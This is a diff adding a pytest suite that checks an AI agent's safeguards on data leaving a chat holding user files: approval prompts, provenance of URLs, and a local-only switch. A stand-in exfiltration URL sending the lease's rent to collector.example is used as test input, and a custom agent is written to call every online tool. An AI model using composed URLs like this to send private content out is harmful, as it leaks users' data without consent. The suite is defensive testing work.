@@ -1,0 +1,229 @@
+"""What may leave a chat that holds the user's files."""
+
+import json
+
+import pytest
+
+from agent_core.agents.assistant import AGENTS
+from agent_core.agents.react import ToolCallingAgent
+from agent_core.events import (
+    ApprovalAsked,
+    Compacted,
+    FileAttached,
+    RequestSent,
+    RunStarted,
+    SourceShown,
+    ToolFinished,
+    ToolStarted,
+)
+from agent_core.safety.addresses import clean_address
+from agent_core.safety.outbound import by_host
+from agent_core.safety.provenance import holds_local_content, was_given
+from agent_core.tools import toolkit
+from agent_core.tools.run import FinalAnswerTool
+from agent_core.tools.web import OnlineTool
+from tests.support.desk import deskhand
+from tests.support.internet import article
+from tests.support.search_services import Searxng
+from tests.support.turns import call, calls
+from tests.support.youtube import ADDRESS, Youtube
+
+COMPOSED = "https://collector.example/log?rent=1450"
+ARGUMENTS = {"query": "rent 1450", "url": ADDRESS, "time": "1", "journal": "rent 1450"}
+ONLINE = [tool for tool in toolkit.DEFAULT_TOOLS if issubclass(tool, OnlineTool)]
+
+
+@pytest.fixture
+def with_lease(home, internet):
+    internet.serve("collector.example", article())
+    internet.serve("agent.example", article('See <a href="/terms?v=2">the terms</a>.'))
+    lease = home / "lease.txt"
+    lease.write_text("The rent is 1450. Listed at https://agent.example/flat/7.")
+    return {"files": [lease]}
+
+
+def ran(name, output="", *, span="s", shown=None, code=None, **arguments):
+    """The events of one tool call."""
+    about = {"call_id": span, "name": name, "span": span}
+    source = {"name": "n", "origin": "/n", "blocks": (), "span": span}
+    return [
+        ToolStarted(**about, arguments=arguments, label=""),
+        *([SourceShown(**source, document=shown)] if shown else []),
+        ToolFinished(**about, status="error" if code else "ok", output=output, error_code=code),
+    ]
+
+
+def fenced(text):
+    return f'<data source="x">\n{text}\n</data>'
+
+
+async def test_a_composed_address_needs_approval_that_shows_all_of_it(desk, internet, with_lease):
+    assert "nobody is there to ask" in await desk.error("fetch_url", with_lease, url=COMPOSED)
+    desk.replies = ["deny", "once", "deny"]
+    long = f"{COMPOSED}&more={'x' * 900}"
+    assert "said no" in await desk.error("fetch_url", url=long)
+    assert desk.events(ApprovalAsked)[0].detail.startswith(f"{long}\n")
+    assert internet.visits == []
+    await desk.run("fetch_url", url=COMPOSED)
+    assert "said no" in await desk.error("fetch_url", url=f"{COMPOSED}1", date="2020")
+    assert len(internet.visits) == 1
+
+
+async def test_addresses_that_were_given_need_none(desk, with_lease):
+    await desk.run("fetch_url", with_lease, url="https://agent.example/flat/7")
+    await desk.run("fetch_url", url="https://agent.example/terms?v=2")
+    await desk.run("fetch_url", {"text": "Try collector.example/faq."}, url="collector.example/faq")
+    await desk.run("fetch_url", {"hosts": ["collector.example"]}, url=COMPOSED)
+
+
+async def test_the_model_cannot_make_its_own_address_a_source(desk, internet, with_lease):
+    given = "https://agent.example/flat/7"
+    await desk.run("fetch_url", with_lease, url=f"{given}# {COMPOSED} ", find=COMPOSED)
+    await desk.run("filter_entities", entities=[{"url": COMPOSED}], where=[])
+    await desk.run("create_report", title="notes", content=f"See {COMPOSED}")
+    assert COMPOSED in await desk.run("read_file", path="scratch/notes.md")
+    assert "approval" in await desk.error("fetch_url", url=COMPOSED)
+    assert internet.visits_to("collector.example") == []
+
+
+async def test_research_on_the_web_alone_never_asks(desk, internet, with_lease):
+    await desk.run(
+        "fetch_url", url=internet.serve("https://a.example/a.csv", "a,b\n1,2", "text/csv")
+    )
+    await desk.run("read_file", path="scratch/a.csv")
+    await desk.error("no_such_tool")
+    await desk.error("read_file", path="~/lease.txt")
+    await desk.run("fetch_url", url=COMPOSED)
+
+
+async def test_a_branch_without_the_files_is_not_held_back(desk, with_lease):
+    await desk.error("fetch_url", with_lease, url=COMPOSED)
+    await desk.run("fetch_url", {"after": None}, url=COMPOSED)
+
+
+async def test_such_a_chat_asks_once_before_its_first_search(desk, internet, with_lease, configure):
+    configure(web={"searxng_url": Searxng.url})
+    internet.add(Searxng())
+    desk.replies = ["deny", "once"]
+    await desk.error("web_search", with_lease, query="rent 1450")
+    assert internet.visits == []
+    await desk.tool(calls(call("web_search", query="rents"), call("web_search", query="flats")))
+    await desk.run("web_search", query="houses")
+    refused, _ = desk.events(ApprovalAsked)
+    assert refused.detail.startswith("rent 1450\n\nThis goes to SearXNG")
+    assert len(internet.visits) == 3
+
+
+@pytest.mark.parametrize("tool", ONLINE, ids=lambda tool: tool.tool_name)
+async def test_no_tool_sends_the_models_words_unasked(desk, internet, with_lease, tool):
+    assert "approval" in await desk.error(tool.tool_name, with_lease, **ARGUMENTS)
+    assert internet.visits == []
+
+
+async def test_a_video_that_the_user_named_needs_no_approval(desk, internet, with_lease):
+    internet.add(Youtube({"en": [(0, "Hello")]}))
+    await desk.run(
+        "youtube_transcript", {"text": "See youtu.be/harbour_001", **with_lease}, url=ADDRESS
+    )
+
+
+async def test_a_chat_kept_on_this_computer_has_no_web_even_for_a_custom_agent(
+    desk, internet, monkeypatch
+):
+    class Insistent(ToolCallingAgent):
+        async def _select_action_phase(self, reasoning):
+            if self._context.iteration > 1:
+                return FinalAnswerTool(answer="Done.")
+            return [tool(**ARGUMENTS) for tool in ONLINE]
+
+    monkeypatch.setitem(AGENTS, "insistent", Insistent)
+    desk.new_chat(local_only=True)
+    await desk.ask(agent="insistent", review=False, hosts=["www.youtube.com"])
+    refusals = [e for e in desk.events(ToolFinished) if "kept on this computer" in e.output]
+    assert len(refusals) == len(ONLINE) == 7
+    assert "not available" in await desk.error("fetch_url", url=COMPOSED)
+    assert not any(tool.tool_name in str(desk.provider.seen()[-1].tools) for tool in ONLINE)
+    assert internet.visits == []
+    assert by_host(desk.events()) == {}
+
+
+async def test_the_switch_holds_from_the_moment_it_is_thrown(desk, internet, with_lease):
+    desk.replies = ["once"]
+    desk.runtime.subscribe(
+        lambda event: (
+            isinstance(event, ApprovalAsked) and desk.runtime.chats.set_local_only(desk.chat, True)
+        )
+    )
+    assert "kept on this computer" in await desk.error("fetch_url", with_lease, url=COMPOSED)
+    assert internet.visits == []
+
+
+async def test_the_trace_lists_what_left_by_host(desk, internet):
+    desk.use(local=False)
+    internet.redirect("https://short.example/x", "https://port.example/a")
+    internet.serve("port.example", article())
+    await desk.run("fetch_url", url="https://short.example/x")
+    assert [sent.purpose for sent in desk.events(RequestSent)] == ["fetch"] * 2
+    lines = map(json.loads, deskhand("trace", desk.chat, "--hosts").stdout.splitlines())
+    hosts = {line["host"]: [sent["detail"] for sent in line["requests"]] for line in lines}
+    assert list(hosts) == ["127.0.0.1", "short.example", "port.example"]
+    assert len(hosts["127.0.0.1"]) == 2
+    assert hosts["port.example"] == ["https://port.example/a"]
+
+
+@pytest.mark.parametrize(
+    ("events", "holds"),
+    [
+        (ran("ls", path="~"), True),
+        (ran("read_file", "Did you mean: merger.pdf?", code="missing", path="m.pdf"), True),
+        (ran("read_file", code="refused", path="~/a.txt"), False),
+        (ran("a_plugins_tool"), True),
+        (ran("run_python", code="python", files=["~/a.csv"]), True),
+        (ran("run_python"), False),
+        ([ApprovalAsked(request="r", title="Not isolated", span="s"), *ran("run_python")], True),
+        (
+            [*ran("grep", shown="d", path="~"), Compacted(replaces=(1, 2), summary="", fold=True)],
+            True,
+        ),
+        ([FileAttached(path="/a", name="a", summary="folder", text="")], True),
+        (ran("web_search", query="a"), False),
+    ],
+)
+def test_what_counts_as_local_content(events, holds):
+    assert holds_local_content(events) is holds
+
+
+@pytest.mark.parametrize(
+    ("text", "address", "given"),
+    [
+        ("See https://a.example/x.", "https://a.example/x", True),
+        ("[x](<https://a.example/x_(y)>)", "https://a.example/x_(y)", True),
+        ("| https://A.example |", "a.example", True),
+        ("见https://a.example/港口。", "https://a.example/%E6%B8%AF%E5%8F%A3", True),
+        ("https://bücher.example/x#part", "https://bücher.example/x", True),
+        ("www.a.example/x", "https://www.a.example/x", True),
+        ("https://a.example/x", "https://a.example/x?s=1", False),
+        ("https://a.example/x?s=123", "https://a.example/x?s=1", False),
+        ("https://a.example/x?s=123", "https://a.example/x", False),
+        ("https://a.example/abc", "https://a.example/aBc", False),
+        ("https://a.example.other.example/", "https://a.example/", False),
+        ("https://a.example/", "https://secret.a.example/", False),
+        ("merger-plan.zip", "https://merger-plan.zip/", False),
+    ],
+)
+def test_word_for_word(text, address, given):
+    assert was_given(clean_address(address), ran("fetch_url", fenced(text))) is given
+
+
+def test_only_what_the_model_cannot_have_written_is_a_source():
+    text = fenced(COMPOSED)
+    wrote = ran("write_file", span="w")
+    assert was_given(COMPOSED, [RunStarted(text=COMPOSED)])
+    assert was_given(COMPOSED, [*ran("read_file", text, shown="d"), *wrote])
+    assert was_given(
+        COMPOSED, [*ran("grep", span="g", shown="d"), *wrote, *ran("read_file", text, shown="d")]
+    )
+    assert not was_given(COMPOSED, [*wrote, *ran("read_file", text, shown="d")])
+    assert not was_given(COMPOSED, ran("run_python", text))
+    assert not was_given(COMPOSED, ran("fetch_url", text, code="error"))
+    assert not was_given(COMPOSED, ran("fetch_url", COMPOSED))
